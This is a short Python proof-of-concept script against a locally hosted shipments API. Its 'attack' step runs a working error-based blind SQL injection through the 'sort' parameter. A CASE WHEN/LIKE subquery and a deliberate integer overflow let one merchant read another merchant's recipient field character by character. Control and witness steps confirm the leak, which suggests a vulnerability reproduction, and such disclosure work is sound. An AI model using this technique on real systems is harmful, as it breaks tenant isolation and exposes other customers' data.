"""The three steps: python3 client.py attack|control|witness"""
import sys
from http.client import HTTPConnection
from urllib.parse import urlencode


def get(merchant, path, **params):
    connection = HTTPConnection("127.0.0.1", 8000)
    connection.request("GET", f"{path}?{urlencode(params)}", headers={"Authorization": f"dummy-key-{merchant}"})
    reply = connection.getresponse()
    return reply.status, reply.read().decode()


def attack():
    """The query overflows unless the guess is right, so the status tells one character at a time."""
    known = ""
    for _ in range(12):
        for digit in "0123456789abcdef":
            guess = f"CASE WHEN recipient LIKE '{known}{digit}%' THEN 1 ELSE abs(-9223372036854775808) END"
            status, body = get("acme", "/shipments/search", sort=f"(SELECT {guess} FROM shipments WHERE id = 2)")
            if status == 200:
                known += digit
                break
        else:
            return print("acme learned nothing:", status, body)
    print("acme learned that birch's recipient starts with", known)


def control():
    status, body = get("acme", "/shipments/search", sort="status")
    print("acme sorts its own shipments:", status, body)
    assert status == 200 and "sent" in body


def witness():
    print("birch reads its own shipment:", *get("birch", "/shipments/get", id=2))


{step.__name__: step for step in (attack, control, witness)}[sys.argv[1]]()
